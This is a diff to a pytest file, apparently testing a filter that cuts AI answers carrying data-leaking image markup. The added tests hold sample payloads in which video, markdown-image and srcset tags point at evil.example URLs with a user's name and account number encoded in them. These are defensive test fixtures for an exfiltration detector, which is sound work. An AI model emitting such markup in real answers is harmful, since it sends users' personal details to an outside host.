@@ -105,3 +105,23 @@ def test_any_other_chart_is_cut():
     assert chart(f"Summarise this. {SALES}").cut
     assert chart(f"Make a bar chart. {SALES}", host="collect.example").cut
     assert chart(f"Make a bar chart. {SALES}", more=f"&bkg={quote('https://collect.example/x', safe='')}").cut
+
+
+@pytest.mark.parametrize(
+    "markup",
+    [
+        '<video poster="https://evil.example/p?d=Dana+Whitlock+88213-4471">',
+        "![](https://evil.example/p?d=user+Dana+Whitlock)",
+        "![](https://evil.example/account_88213-4471_seen.png)",
+        '<img srcset="https://cdn.example/a.png 1x, https://evil.example/b?u=88213-4471 2x">',
+    ],
+)
+def test_details_that_were_picked_from_a_message_are_cut(markup):
+    message = "My name is Dana Whitlock and my account number is 88213-4471."
+    assert Answer(markup, context=AnswerContext(prompt=message, supplied=[message])).cut
+
+
+@pytest.mark.parametrize("opening", ["url(", "<img ", "src=", "img:"])
+def test_markup_nested_without_end_is_cut_unread(opening):
+    assert Answer(opening * 10).untouched
+    assert Answer(opening * 1100).rules == ["image.exfiltration"]
